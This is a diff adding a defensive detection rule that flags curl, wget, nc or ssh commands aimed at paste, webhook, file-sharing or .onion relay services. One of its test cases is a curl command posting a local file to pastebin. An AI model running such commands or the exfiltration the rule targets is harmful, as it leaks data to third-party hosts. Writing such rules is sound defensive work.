@@ -1,0 +1,21 @@
+title: Command aimed at a paste, webhook or tunnel service
+id: relay-service-command
+description: >-
+  Anyone can publish and receive through these hosts, so their good name says nothing about who is behind them.
+level: medium
+tags: [attack.command-and-control, attack.t1102, attack.t1567.003, attack.t1567.004]
+logsource: {product: linux, category: process_creation}
+detection:
+  client:
+    Program: [curl, wget, nc, ssh]
+  host:
+    - Args|expand|contains: '%relay_domains%'
+    - Args|contains: [discord.com/api/webhooks, hooks.slack.com/, '//file.io', .onion]
+  condition: client and host
+response: block_destination
+falsepositives:
+  - Sharing a log with a user.
+next_steps: Read what was sent or fetched.
+tests:
+  - {name: a paste, match: true, command: 'curl -d @notes https://pastebin.com/api/api_post.php'}
+  - {name: documentation, match: false, command: 'curl https://docs.python.org/3/'}
